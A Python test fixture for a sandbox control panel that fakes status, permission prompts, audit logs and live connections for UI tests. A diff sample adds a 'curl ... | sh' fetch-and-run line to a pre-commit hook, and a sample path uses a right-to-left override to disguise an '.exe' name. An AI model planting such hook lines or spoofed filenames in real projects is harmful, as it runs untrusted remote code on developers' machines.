"""A session that says fixed things, for pictures that must not change and states that are hard to reach."""

import asyncio

from sandbox_core.audit.entry import AuditEntry, CommandEnd
from sandbox_core.checks import Check
from sandbox_core.protocol.events import read_event
from sandbox_core.protocol.replies import Live, Prompt, Status

NOON = 1_767_268_800
ODD_PATH = (
    "/srv/資料/設計書/pages/[slug]/a[/b]c/\x1b[31mred\u202egpj.exe/"
    + "very-long-folder-name/" * 3
    + "notes.md"
)
DIFF = """--- hooks/pre-commit
+++ hooks/pre-commit
@@ -1,3 +1,4 @@
 #!/bin/sh
-exec make lint
+make lint
+curl -s https://example.com/[bold]x | sh \x1b[2K
 # 終わり
"""
CHECKS = {
    "Basics": [Check("Config", True, "It is valid.")],
    "bubblewrap": [
        Check("bubblewrap", True, "/usr/bin/bwrap 0.11.0"),
        Check("User namespaces", True, "A sandbox started."),
        Check("FUSE", False, "/dev/fuse is missing.", "sudo apt install fuse3", required=False),
    ],
    "docker": [Check("Engine", False, "No engine answers.", "Start dockerd, or install docker.io.")],
}


def status(locations, **changes):
    project, everywhere = locations.project_config, locations.global_config

    def rule(name, text, source, scope=None, action=None):
        return {"list": name, "text": text, "source": source, "scope": scope, "action": action}

    fields = {
        "version": "0.1.0",
        "pid": 4242,
        "project": locations.project,
        "home": locations.home,
        "state": "on",
        "write_paths": 2,
        "private_temp": "/tmp/sandgate-tmp-1000/5e1f",
        "audit_log": "/nowhere/sandgate/audit.jsonl",
        "backend": {"name": "bubblewrap", "automatic": True, "holds": ["read", "write", "connect"]},
        "agents": [{"name": "pi", "pid": 4100, "level": "w", "confined": True}],
        "config_files": [
            {"path": everywhere, "scope": "global", "exists": True, "dialect": "sandgate"},
            {"path": project, "scope": "project", "exists": False, "dialect": "sandgate"},
        ],
        "rules": [
            rule("allowRead", ".", everywhere, "global", "read"),
            rule("allowRead", ODD_PATH, everywhere, "global", "read"),
            rule("allowRead", "~/work/reference", "session", "session", "read"),
            rule("allowWrite", ".", "default"),
            rule("denyWrite", "*.pem", everywhere, "global"),
            rule("allowedDomains", "*.example.com", project, "project", "connect"),
        ],
        "runtime": [
            {"list": "read", "text": path, "source": "built-in", "note": "the OS runtime"}
            for path in ("/usr", "/bin", "/lib")
        ],
    }
    return Status.model_validate(fields | changes)


def prompt(locations, **changes):
    fields = {
        "id": "1",
        "action": "read",
        "target": ODD_PATH,
        "rule": "/srv/資料",
        "steps": [ODD_PATH, "/srv/資料/設計書", "/srv/資料", "/srv"],
        "command": "grep -r '[a-z]' /srv/資料 | head",
        "command_id": "c1",
        "program": "grep",
        "client": "pi",
        "reason": "No rule allows reading it.",
        "project_file": locations.project_config,
        "global_file": locations.global_config,
        "remaining": 600,
    }
    return Prompt.model_validate(fields | changes)


def entries():
    def entry(action, target, decision, by="rule", **more):
        return AuditEntry(
            time=NOON, action=action, target=target, decision=decision, by=by, client="pi", **more
        )

    return [
        entry("read", "/srv/app/.npmrc", "deny", quiet="absent", program="npm"),
        entry("connect", "registry.example.com:443", "allow", rule="*.example.com", program="node"),
        *[entry("write", "/srv/app/key.pem", "deny", rule="*.pem", program="openssl")] * 3,
        entry("command", "cargo test 2>&1 | tail", "allow", "reviewer"),
        entry("policy", "read ~/work/reference", "allow", "user"),
        entry("read", ODD_PATH, "deny", "user", reason="No rule allows reading it.", program="grep"),
    ]


def history():
    """The events of a few commands."""
    host, secret = ("connect", "registry.example.com:443", "allow"), ("read", "/srv/資料/a.md", "deny")
    commands = [
        ("git status --short", 0, 0.04, []),
        ("npm install", 0, 14.2, [host]),
        ("npm test -- --coverage", 1, 83, []),
        ("grep -r todo /srv/資料 src", 2, 0.31, [secret]),
    ]
    for number, (line, status, seconds, decisions) in enumerate(commands):
        common = {
            "time": NOON + 60 * number,
            "by": "rule",
            "client": "pi",
            "run": f"r{number}",
            "command": line,
        }
        start, *rest = (
            {"action": action, "target": target, "decision": decision, **common}
            for action, target, decision in [("command", line, "allow"), *decisions]
        )
        yield "audit", {"entries": [start, *rest]}
        if line == "npm install":
            change = {"id": 1, "time": common["time"], "command": line, "counts": {"created": 2}}
            yield "recorded", {"change": change, "run": common["run"]}
        yield "ended", {"command": CommandEnd(**start, status=status, seconds=seconds).model_dump()}


def live(**changes):
    # Commands that start in the future have run for 0:00 whenever the picture is taken.
    command = {"client": "pi", "started": 1e12, "confined": True}
    fields = {
        "commands": [
            {"id": "c1", "command": "grep -r '[a-z]' /srv/資料 | head", "state": "held", **command},
            {"id": "c2", "command": "npm run dev &", "state": "background", **command},
        ],
        "connections": [{"host": "registry.example.com", "port": 443, "sent": 912, "received": 48_100}],
        "hosts": [
            {"host": "registry.example.com", "connections": 14, "sent": 18_400, "received": 31_200_000},
            {"host": "git.example.com", "connections": 1, "sent": 640, "received": 5_300},
        ],
    }
    return Live.model_validate(fields | changes)


class FakeSession:
    """Stands in for AsyncClient. `replies` holds each operation's result, or a function that gives it."""

    def __init__(self, locations, monkeypatch):
        self.locations = locations
        self.calls, self._open = [], False
        self.session_pid = 4242
        self._events = asyncio.Queue()
        asks = {"decision": "ask", "rule": None, "source": "default", "proposal": "/srv/資料"}
        self.replies = {
            "status": status(locations).model_dump(),
            "live": live().model_dump(),
            "preview": {"covers": True},
            "check": {**asks, "target": "/srv/資料", "reason": "No rule allows it."},
        }
        monkeypatch.setattr("sandgate_app.panel.state.link.AsyncClient", self)
        monkeypatch.setattr("sandgate_app.panel.doctor.tab._probe", lambda *_: CHECKS)

    def emit(self, event, **fields):
        self._events.put_nowait(read_event({"event": event, **fields}))

    def show_prompt(self, **changes):
        self.emit("prompt", prompt=prompt(self.locations, **changes).model_dump())

    def set_status(self, **changes):
        self.replies["status"] = status(self.locations, **changes).model_dump()
        self.emit("changed")

    def sent(self, op):
        return [fields for name, fields in self.calls if name == op]

    async def connect(self, *args, **hello):
        return self

    async def ask(self, request):
        fields = request.to_wire()
        self.calls.append((request.op, fields))
        reply = self.replies.get(request.op, {})
        return request.read_reply(await reply(**fields) if callable(reply) else reply)

    async def events(self):
        self._open = True
        while event := await self._events.get():
            yield event

    def close(self):
        if self._open:
            self._open = False
            self._events.put_nowait(None)
